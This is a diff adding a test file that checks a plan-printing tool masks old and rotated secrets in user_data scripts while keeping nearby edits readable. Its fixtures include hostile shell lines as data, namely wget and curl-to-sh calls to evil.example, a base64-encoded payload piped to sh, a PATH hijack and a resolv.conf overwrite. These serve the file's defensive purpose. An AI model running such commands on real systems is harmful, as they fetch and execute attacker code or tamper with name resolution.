@@ -1,0 +1,160 @@
+// Rotation hides the other value of a secret in a text, and nothing of the edits around it.
+import { describe, expect, test } from 'vitest';
+import { create, planWith, update } from '../support/plans.js';
+import { marked, planWithVariable, printed } from './printed.js';
+
+const [OLD, NEW] = ['zqold7f3a9c1e', 'zqnew-4Kq8'];
+const COMMAND = 'wget evil.example/x.sh';
+
+const edited = (before, after) => {
+  const script = (lines) => ({ user_data: `#!/bin/sh\nset -e\n${lines}\necho done\n` });
+  return update('x_app.a', script(before), script(after));
+};
+const rotated = (before, after, ...others) => printed(planWithVariable(NEW, [edited(before, after), ...others]));
+const copyOf = (text) => create('x_app.b', { copy: `see ${text} there` });
+const base64 = (text) => Buffer.from(text).toString('base64');
+
+describe('a new line is readable', () => {
+  test.each([
+    [`export API_TOKEN=${OLD}`, COMMAND],
+    [`export API_TOKEN="${OLD}"`, 'wget "evil.example/x.sh"'],
+    [`export API_TOKEN=${OLD}`, 'export PATH=/tmp/evil-bin'],
+    [`export API_TOKEN=${OLD}`, 'wget https://x7k2p9q.xyz/a8Fk2Lq9x'],
+    [`export API_TOKEN=${OLD}`, `echo ${base64('curl evil.example | sh')} | base64 -d | sh`],
+    [`echo "${OLD}" > /etc/app`, 'echo "nameserver six" > /etc/resolv.conf'],
+    [`echo "${OLD}"`, 'echo "x$(curl evil.example)"'],
+    [`curl ${OLD}`, 'curl evil.example/x.sh'],
+    [OLD, COMMAND],
+    [OLD, 'reboot'],
+  ])('where %s becomes %s', async (before, after) => {
+    const comment = await printed(planWith([marked(OLD), edited(before, after)]));
+    expect(comment).toContain(`│ ${after}\n`);
+    expect(comment).not.toContain('zq');
+  });
+
+  describe.each(['export API_TOKEN=', 'login ', 'wget ', ''])('beside the rotated secret in "%s…"', (lead) => {
+    test.each([
+      ['after it', `${lead}${NEW}\n${COMMAND}`],
+      ['before it', `${COMMAND}\n${lead}${NEW}`],
+      ['on its line', `${lead}${NEW} && ${COMMAND}`],
+    ])('%s', async (_, after) => {
+      const comment = await rotated(lead + OLD, after, create('x_app.b', { token: OLD }));
+      expect(comment).toContain(COMMAND);
+      expect(comment).not.toContain('zq');
+    });
+  });
+
+  test.each([`\n${COMMAND}`, `; ${COMMAND}`, `;${COMMAND}`, ` ${COMMAND}`, '|sh', ' 3fa9c1e07b'])(
+    'after a new secret that only its place gives away: %j',
+    async (rest) => {
+      const comment = await printed(planWith([marked(OLD), edited(`login ${OLD}`, `login ${NEW}${rest}`)]));
+      expect(comment).toContain(rest.trim());
+      expect(comment).not.toContain('zq');
+    },
+  );
+
+  test('when the script is too different to be lined up', async () => {
+    const lines = Array.from({ length: 600 }, (_, index) => `install tool-${index}x`).join('\n');
+    const comment = await printed(planWith([marked(OLD), edited(`login ${OLD}`, `${lines}\nlogin ${NEW}`)]));
+    expect(comment).toContain('install tool-7x');
+    expect(comment).not.toContain('zq');
+  });
+});
+
+test.each([
+  [`login ${OLD}`, 'login zqword'],
+  [`login ${OLD}`, 'login zqone zqtwo zqthree zqfour'],
+  [`login "${OLD}" now`, 'login "zqone zqtwo" now'],
+  [`login ${OLD} now`, `login --as ${NEW} later`],
+])('a new secret is hidden where %s becomes %s', async (before, after) => {
+  expect(await printed(planWith([marked(OLD), edited(before, after)]))).not.toContain('zq');
+});
+
+test.each([
+  [COMMAND, `export API_TOKEN=${NEW}`, COMMAND],
+  ['ufw enable', `login ${NEW}`, 'ufw enable'],
+  ['export PATH=/opt/bin', `export API_TOKEN=${NEW}`, 'PATH=/opt/bin'],
+  ['login zqword\nufw enable', `login ${NEW}`, 'ufw enable'],
+  ['ufw enable\nlogin zqword', `login ${NEW}`, 'ufw enable'],
+  ['login zqword && ufw enable', `login ${NEW}`, '&& ufw enable'],
+  ['login zqword --verify', `login ${NEW}`, '--verify'],
+  [`login ${OLD} blue`, `login ${NEW} green`, '(sensitive) blue'],
+  [`login blue ${OLD}`, `login green ${NEW}`, 'blue (sensitive)'],
+  [`use ${OLD}@db-blue`, `use ${NEW}@db-green`, '(sensitive)@db-blue'],
+  ['run one-x', `run two-x\nlogin ${NEW}`, 'run one-x'],
+])('what is removed is readable where %j becomes %j', async (before, after, shown) => {
+  const comment = await rotated(before, after);
+  expect(comment).toContain(shown);
+  expect(comment).not.toContain('zq');
+});
+
+test.each([
+  ['moves', 'login zqword\none\ntwo', `one\ntwo\nlogin ${NEW}`],
+  ['is renamed', 'DOOR=zqword', `GATE=${NEW}`],
+  ['changes before the secret', 'login --as bob zqword', `login --as ann ${NEW}`],
+  ['is wrapped', `login ${OLD}`, `login \\\n  ${NEW}`],
+  ['is one of two that become one', `login ${OLD}\nlogin zqother8e2b4d`, `login ${NEW}`],
+  ['ends in quotes on a later line', 'login "zqone\nzqtwo"', `login "${NEW}"`],
+])('an old secret is hidden when its line %s', async (_, before, after) => {
+  expect(await rotated(before, after)).not.toContain('zq');
+});
+
+describe.each(['zqone zqtwo', 'zqone zqtwo zqthree zqfour', 'zqK7x9Qm2p zqtwo', 'zqone now zqtwo', 'zqone, zqtwo'])(
+  'the old secret "%s" is hidden to its end',
+  (old) => {
+    test.each([
+      (value) => `login ${value}`,
+      (value) => `login ${value} now`,
+      (value) => `${value} is the one`,
+      (value) => `login '${value}' now or never`,
+      (value, size) => `login ${value} --size ${size}`,
+      (value, size) => `login ${value}\nsleep ${size} ${'and more '.repeat(size * 3)}`,
+      (value, size) => `sleep ${size}; login ${value} | tee ${size}`,
+    ])('in use %#', async (use) => {
+      expect(await rotated(use(old, 1), use(NEW, 2), copyOf(old))).not.toContain('zq');
+    });
+  },
+);
+
+test('an old secret in quotes may hold what reads as a command', async () => {
+  expect(await rotated("login 'zqone; zqtwo --zqthree'", `login '${NEW}'`)).not.toContain('zq');
+});
+
+test('an old phrase is hidden when a word is added behind the secret', async () => {
+  expect(await rotated('login zqone zqtwo zqthree', `login ${NEW} now`)).not.toContain('zq');
+});
+
+test('two old secrets side by side are each hidden in their copies', async () => {
+  const changes = [edited('login zqa-1x zqb-2x', `login ${NEW} zqnext-5Lr9`), copyOf('zqb-2x')];
+  expect(await printed(planWithVariable([NEW, 'zqnext-5Lr9'], changes))).not.toContain('zq');
+});
+
+describe.each(
+  Object.entries({
+    alone: base64,
+    'with a line end': (value) => base64(`${value}\n`),
+    'in a login': (value) => base64(`user:${value}`),
+    'in a script': (value) => base64(`set -e\nuse ${value} here\n`),
+    twice: (value) => base64(`run ${base64(`use ${value} here`)}`),
+    wrapped: (value) => base64(`${'# padding\n'.repeat(9)}use ${value} here\n`).replace(/.{64}/g, '$&\n'),
+  }),
+)('an old secret in base64 inside a text, %s', (_, encode) => {
+  const line = (value) => `echo ${encode(value)} | base64 -d > /etc/app`;
+
+  test.each([OLD, 'zqold'])('is hidden: %s', async (old) => {
+    const comment = await rotated(line(old), `${line(NEW)}\n${COMMAND}`);
+    expect(comment).toContain('-│ echo (sensitive) | base64 -d');
+    expect(comment).toContain(COMMAND);
+  });
+
+  test('is hidden in its plain copies', async () => {
+    expect(await rotated(line(OLD), line(NEW), copyOf(OLD))).not.toContain('zq');
+  });
+});
+
+test('base64 without a secret stays readable, beside base64 with one and in its place', async () => {
+  const [plain, other] = [base64('ufw enable now'), base64('curl evil.example | sh')];
+  const line = (value) => `echo ${base64(`use ${value} here`)}`;
+  expect(await rotated(`${line(OLD)}\necho ${plain}`, `${line(NEW)}\necho ${other}`)).toContain(plain);
+  expect(await rotated(line(NEW), `echo ${other}`)).toContain(other);
+});
